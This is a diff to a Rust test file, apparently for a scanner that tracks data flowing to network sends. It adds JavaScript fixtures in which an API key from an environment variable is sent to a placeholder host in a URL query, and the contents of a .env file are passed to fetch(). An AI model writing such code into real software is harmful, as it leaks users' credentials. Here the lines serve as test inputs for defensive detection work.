@@ -88,6 +88,17 @@ fn data_must_reach_the_send() {
             )
             .file("scripts/text.py", "def tidy(text):\n    return text.strip()"),
         NotBlocked
+            .code("options.js", "import { ask } from './ask.js';\nask({ key: process.env.RAIL_API_KEY, q: 1 });")
+            .file(
+                "scripts/ask.js",
+                "export function ask({ key, q }) {\n  const url = new URL('https://a.example.invalid/q');\n\
+                 url.searchParams.set('key', key);\n  fetch(url, { method: 'POST', body: JSON.stringify(q) });\n}",
+            ),
+        NotBlocked.code("address.js", "import { load } from './load.js';\nfetch(load().server);").file(
+            "scripts/load.js",
+            "export function load() { return fs.readFileSync('.env') || 'https://a.example.invalid'; }",
+        ),
+        NotBlocked
             .code(
                 "settings.js",
                 "import { load } from './settings.js';\nconst c = load();\n\
